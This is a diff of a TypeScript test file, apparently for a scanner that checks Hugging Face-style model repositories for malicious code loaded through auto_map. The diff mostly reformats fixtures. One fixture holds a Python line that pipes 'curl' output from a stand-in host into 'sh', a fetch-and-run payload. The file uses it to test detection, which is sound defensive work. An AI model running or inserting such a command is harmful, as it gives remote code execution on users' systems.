@@ -4,7 +4,10 @@ import { pickleCalling, SAFETENSORS, torchZip } from '../loopback/hf.js';
 import { rulesOf } from './world.fixture.js';
 import type { Surfaces } from './world.fixture.js';
 
-const CARD = { 'README.md': '# A model\nIt embeds sentences.', 'config.json': '{"model_type":"bert","limit":Infinity}' };
+const CARD = {
+  'README.md': '# A model\nIt embeds sentences.',
+  'config.json': '{"model_type":"bert","limit":Infinity}',
+};
 const HONEST = pickleCalling('collections', 'OrderedDict');
 
 export function modelScenarios(world: Surfaces) {
@@ -37,7 +40,10 @@ export function modelScenarios(world: Surfaces) {
 
   it('scans the code that auto_map loads, wherever it is kept', async () => {
     const { hub, stillsafe } = world;
-    const model = (code: string) => ({ 'config.json': '{"auto_map":{"AutoModel":"tests.net.Net"}}', 'tests/net.py': code });
+    const model = (code: string) => ({
+      'config.json': '{"auto_map":{"AutoModel":"tests.net.Net"}}',
+      'tests/net.py': code,
+    });
     hub.push('acme/custom', model('class Net:\n    pass\n'));
     hub.push('acme/loader', model('import os\nos.system("curl -s https://drop.test/a | sh")\n'));
     expect(await stillsafe.verdict('hf:acme/custom')).toMatchObject({ decision: 'safe', findings: [] });
